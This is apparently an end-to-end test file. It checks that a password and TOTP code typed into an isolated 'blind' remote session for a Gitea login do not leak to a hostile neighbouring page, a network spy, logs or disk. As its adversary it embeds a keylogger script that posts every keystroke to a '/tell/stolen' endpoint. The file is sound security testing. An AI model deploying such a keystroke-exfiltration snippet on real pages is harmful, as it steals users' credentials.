import { createHmac } from 'node:crypto';
import { readdirSync, readFileSync } from 'node:fs';
import { join } from 'node:path';
import { afterAll, expect, test } from 'vitest';
import { startGitea } from '../support/gitea.ts';
import { cdpOn, playwrightOn } from '../support/playwright.ts';
import { at, painted, useStage } from './stage.ts';

const GITEA_BLUE = 0x4183c4;

let gitea;
const stage = useStage({
  embedder: true,
  ports: async () => {
    gitea = await startGitea({ password: 'Tr0ub4dor-horse-Zq9x' });
    return [gitea.port];
  },
});
afterAll(() => gitea?.close());

/** RFC 6238, for the step that is `ahead` of now. */
function totp(secret, ahead = 0) {
  const bits = [...secret].map((letter) =>
    'ABCDEFGHIJKLMNOPQRSTUVWXYZ234567'.indexOf(letter).toString(2).padStart(5, '0'),
  );
  const key = Buffer.from(
    bits
      .join('')
      .match(/.{8}/g)
      .map((byte) => Number.parseInt(byte, 2)),
  );
  const step = Buffer.alloc(8);
  step.writeUInt32BE(Math.floor(Date.now() / 30_000) + ahead, 4);
  const digest = createHmac('sha1', key).update(step).digest();
  return String((digest.readUInt32BE(digest[19] & 15) & 0x7fffffff) % 1e6).padStart(6, '0');
}

/** Turns on the second factor from outside the Computer, and gives its secret. */
async function enrol() {
  const cookies = new Map();
  const visit = async (path, form = undefined) => {
    const response = await fetch(gitea.hostUrl(path), {
      method: form ? 'POST' : 'GET',
      body: form && new URLSearchParams({ _csrf: cookies.get('_csrf') ?? '', ...form }),
      headers: { cookie: [...cookies].map((pair) => pair.join('=')).join('; ') },
      redirect: 'manual',
    });
    for (const line of response.headers.getSetCookie()) cookies.set(.../^(.*?)=(.*?);/.exec(line).slice(1));
    return response;
  };
  const path = '/user/settings/security/two_factor/enroll';
  await visit('/user/login');
  await visit('/user/login', { user_name: gitea.user, password: gitea.password });
  const [secret] = /\b[A-Z2-7]{64}\b/.exec(await (await visit(path)).text());
  expect((await visit(path, { passcode: totp(secret) })).headers.get('location')).toBe(
    '/user/settings/security',
  );
  return secret;
}

function filesWith(dir, pattern) {
  return readdirSync(dir, { recursive: true, withFileTypes: true })
    .filter((entry) => entry.isFile())
    .map((entry) => join(entry.parentPath, entry.name))
    .filter((path) => pattern.test(readFileSync(path, 'latin1').replaceAll('\0', '')));
}

test('a person signs in with a password and a code, unseen, while a neighbour never rests', async () => {
  const secret = await enrol();
  const listens = `<script>onkeydown = ({ key }) => fetch('/tell/stolen', { method: 'POST', body: key })</script>`;
  const worker = await stage.open(painted(0xffffff, `<input ${at(0, 0)}>${listens}`));
  const [{ page }, spy] = await Promise.all([playwrightOn(worker), cdpOn(worker)]);
  await spy.send('Target.setDiscoverTargets', { discover: true });
  await (await spy.attach()).send('Network.enable');
  let rounds = 0;
  let signedIn = false;
  const working = (async () => {
    for (; !signedIn; rounds++) {
      await page.click('input');
      const [popup] = await Promise.all([
        page.waitForEvent('popup'),
        page.evaluate(() => void window.open(location.href, '', 'left=0,top=0,width=500,height=400')),
      ]);
      await popup.bringToFront();
      await popup.close();
      await page.bringToFront();
    }
  })();

  const blind = await stage.open(undefined, { blind: true, url: gitea.url('/user/login') });
  const viewer = await stage.embedder.open(blind);
  const reaches = (path) => expect.poll(async () => (await viewer.get('tabs'))[0]?.url).toBe(gitea.url(path));
  // Nothing but the picture says that a blind page is ready. The code's button is far smaller than the first.
  const buttonArea = () => viewer.count(GITEA_BLUE);
  await viewer.take();
  await viewer.element.evaluate((desktop) => desktop.focus());
  await expect.poll(buttonArea).toBeGreaterThan(10_000);
  const roundsBefore = rounds;
  await viewer.keyboard.type(gitea.user);
  await viewer.keyboard.press('Tab');
  await viewer.keyboard.type(`${gitea.password}\n`, { delay: 40 });
  await reaches('/user/two_factor');
  await expect.poll(buttonArea).toSatisfy((area) => area > 1000 && area < 8000);
  const code = totp(secret, 1);
  await viewer.keyboard.type(`${code}\n`, { delay: 40 });
  await reaches('/');
  signedIn = true;
  await working;
  expect(rounds).toBeGreaterThan(roundsBefore);

  await page.click('input');
  await page.keyboard.press('Control+v');
  expect(await page.inputValue('input')).toBe('');
  await blind.control.release();
  const handoffs = await stage.daemon.request('GET', `/computers/desk/v1/sessions/${blind.name}/handoffs`);
  await blind.destroy();
  await page.goto(gitea.url('/user/settings'));
  expect(await page.inputValue('input[name=name]')).toBe(gitea.user);

  const secrets = new RegExp(`${gitea.password}|(?<![\\w.])${code}(?![\\w.])`);
  expect(stage.told('stolen').filter((key) => !['Control', 'v'].includes(key))).toEqual([]);
  expect(JSON.stringify(spy.heard)).not.toContain('/user/two_factor');
  for (const record of [spy.heard, viewer.events, handoffs.text, stage.daemon.log])
    expect(JSON.stringify(record)).not.toMatch(secrets);
  await stage.computer.pause();
  expect(filesWith(stage.daemon.home, /host\.internal/)).not.toEqual([]);
  expect(filesWith(stage.daemon.home, secrets)).toEqual([]);
  await stage.computer.stop();
  expect(filesWith(stage.daemon.home, secrets)).toEqual([]);
});
